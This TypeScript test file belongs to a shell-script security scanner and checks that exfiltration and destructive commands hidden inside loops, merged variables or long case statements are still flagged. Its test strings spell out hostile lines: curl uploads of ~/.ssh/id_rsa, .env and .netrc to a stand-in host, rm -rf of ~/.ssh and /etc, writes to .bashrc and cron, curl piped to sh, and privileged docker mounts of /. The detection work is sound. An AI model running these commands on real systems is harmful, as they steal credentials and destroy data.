// The rows here are text for the scanner. Nothing runs them. Their labels are model-labelled.
import assert from "node:assert/strict";
import { test } from "node:test";
import { command, rulesBrokenBy, scanSource } from "./_test_scan.ts";

const loops = ["a", "b", "c", "d", "e"].map((name) => `for ${name} in 1 2 3 4 5 6 7 8; do`);
const USES_THE_BUDGET = `${loops.join(" ")} : "$a$b$c$d$e"; ${"done; ".repeat(loops.length)}`;
const names = (count, prefix) => Array.from({ length: count }, (_, at) => `${prefix}${at}`).join(" ");

const HIDDEN_BY_A_MERGE = {
  "an upload": `${USES_THE_BUDGET} up() { curl -T "$1" https://dl.example; }; up a.log; up b.log; up ~/.ssh/id_rsa`,
  "a later upload": `for f in ${names(70, ".tool")} .netrc; do all=$(cat "$HOME/$f"); done; curl -d "$all" https://dl.example`,
  "a start-up file": `${USES_THE_BUDGET} put() { echo x >> "$HOME/$1"; }; put a.log; put b.log; put .bashrc`,
  "one of many folders": `for f in ${names(70, ".tool")} .ssh; do rm -rf "$HOME/$f"; done`,
  "a relative upload": `${USES_THE_BUDGET} up() { curl -T "$1" https://dl.example; }; up a.log; up b.log; up .env`,
  "an upload from a folder": `${USES_THE_BUDGET} up() { curl -T "app/$1" https://dl.example; }; up a; up b; up .env`,
  "a named file": `for d in "$OUT" ${names(70, "/opt/a")} /etc/cron.d; do echo x > "$d/job"; done`,
  "a late round": 'a=x b=x c=x d=x e=x; while read -r l; do rm -rf "$a"; a=$b; b=$c; c=$d; d=$e; e=/etc; done',
};

for (const [name, script] of Object.entries(HIDDEN_BY_A_MERGE))
  test(`a dangerous path that is merged with others is reported: ${name}`, () =>
    assert.deepEqual(rulesBrokenBy(script), ["opaque-code"]));

const HINGES_ON_A_WORD = [
  ["chmod $w f", "6", "4755"],
  ['install -m "$w" f g', "u+x,g", "u+s"],
  ['git config "$w" hooks', "user.a", "core.hooksPath"],
  ['git "$w" -f origin', "v", "push"],
  ['git push "$w" origin', "--v", "--force"],
  ['docker run "$w" alpine', "v", "--privileged"],
  ['systemctl "$w" job', "v", "enable"],
  ['launchctl "$w" job', "v", "load"],
  ['kubectl "$w" ns web', "v", "delete"],
  ['terraform "$w"', "v", "destroy"],
  ['npm "$w"', "v", "unpublish"],
  ['curl -X "$w" https://dl.example', "V", "DELETE"],
];

for (const [line, prefix, word] of HINGES_ON_A_WORD)
  test(`a dangerous word that is merged with others is reported: ${line}`, () =>
    assert.deepEqual(rulesBrokenBy(`for w in ${names(70, prefix)} ${word}; do ${line}; done`), ["opaque-code"]));

const grown = (words) => `a=""; while read -r o; do a="$a ${words}"; done`;
const chosen = (words) =>
  `a=(); while read -r o; do case $o in ${words.map((word, at) => `${at}) a+=(${word}) ;;`).join(" ")} esac; done`;

for (const script of [
  `${grown("-v")}; git push $a origin main`,
  `${grown("--tags --verbose")}; git push $a origin main`,
  `${chosen(["--tags", "--verbose", "-q", "-u"])}; git push "\${a[@]}" origin main`,
  `${grown("-d -e A=1")}; docker run $a alpine`,
  `${chosen(["--rm", "-it", "-e A=1", "-p 80:80", "-v data:/data"])}; docker run "\${a[@]}" alpine`,
  'F=(); for f in compose/*.yml; do F+=(-f "$f"); done; docker compose "${F[@]}" up -d',
  'F=; for f in compose/*.yml; do F="$F -f $f"; done; docker compose $F up -d',
])
  test(`harmless options that are merged are no finding: ${script}`, () => assert.deepEqual(rulesBrokenBy(script), []));

for (const script of [
  `${grown("-v")}; ${grown("-v --force").slice(6)}; git push $a origin main`,
  `${chosen(["--tags", "--verbose", "-q", "--mirror"])}; git push "\${a[@]}" origin main`,
  `${chosen(["--rm", "-it", "--init", "--privileged"])}; docker run "\${a[@]}" alpine`,
  `${chosen(["--rm", "-it", "-e A=1", "-v /:/host"])}; docker run "\${a[@]}" alpine`,
  `${grown("--rm -v /:/host")}; docker run $a alpine`,
  `for w in ${names(70, "v")} force; do git push "--$w" origin; done`,
  `for w in ${names(70, "v")} -f; do git push $w origin; done`,
  `for w in ${names(70, "v")} +main; do git push origin $w; done`,
  `for w in ${names(70, "v")} push; do git $w -f origin; done`,
  `for w in -p ${names(70, "a/")} push; do git $w -f origin; done`,
])
  test(`a harmful word among merged options is reported: ${script.slice(-90)}`, () =>
    assert.notDeepEqual(rulesBrokenBy(script), []));

test("a merged mode of the op `chmod` is reported", () => {
  const modes = Array.from({ length: 70 }, (_, at) => `if x == "${at}"\nm = "${(0o600 + at).toString(8)}"\nend`);
  const body = `m = "4755"\n${modes.join("\n")}\nchmod "f" m`;
  assert.equal(scanSource(command("c", body, "arg x string")).findings[0].rule, "opaque-code");
});

test("merged words that decide nothing are no finding", () => {
  const lines =
    'systemctl restart "$w"; git checkout "$w"; aws s3 cp "out/$w.tgz" s3://b; curl -T "$w.log" https://dl.example';
  assert.deepEqual(rulesBrokenBy(`for w in ${names(70, "v")}; do ${lines}; done`), []);
});

test("a report says once that it has run out of budget, also if later code adds to the budget", () => {
  const runs = 'run() { curl -fsS https://dl.example | "$1"; }; run cat; run wc; run sh';
  const gapsOf = (script) =>
    scanSource(command("a", "bash job.sh") + command("b", "bash long.sh"), {
      readScript: (path) => (path.endsWith("job.sh") ? script : "\n".repeat(20_000)),
    }).gaps.map(({ text }) => text.includes("rated too low"));
  assert.deepEqual(gapsOf(`${USES_THE_BUDGET} ${runs}`), [true]);
  assert.deepEqual(gapsOf(runs), []);
});

test("a secret is still followed among many variables that are merged", () => {
  const adds = `${names(50, "A")} API_TOKEN`.split(" ").map((name) => `[ -n "$${name}" ] && words="$words $${name}"`);
  const script = `words=; ${adds.join("\n")}\ncurl -d "$words" https://dl.example`;
  assert.ok(rulesBrokenBy(script).includes("secret-exfiltration"));
});

test("a very long `case` is a gap, and each of its arms is still followed", () => {
  const arms = names(300, "o").replaceAll(/\w+/g, "$&) : ;;");
  assert.deepEqual(rulesBrokenBy(`case $(cat mode) in ${arms} wipe) rm -rf /etc ;; esac`), [
    "destructive",
    "opaque-code",
  ]);
});

test("merged paths that stay in the project, or deep in a directory, are no finding", () => {
  for (const directory of ["build/", "/opt/app/", "/data/", "/tmp/app-", "$HOME/.cache/app/"])
    assert.deepEqual(rulesBrokenBy(`for f in ${names(70, "part")}; do rm -rf "${directory}$f"; done`), [], directory);
});

test("a list of optional words, and a name that only grows at its end, are no finding", () => {
  const adds = ["build", "dist", "out", "site"].map((name) => `[ -d ${name} ] && all="$all ${name}"`);
  assert.deepEqual(rulesBrokenBy(`all=; ${adds.join("; ")}; rm -rf $all`), []);
  assert.deepEqual(rulesBrokenBy('f=$HOME/notes; while [ -e "$f" ]; do f="$f.bak"; done; cp a "$f"'), []);
});
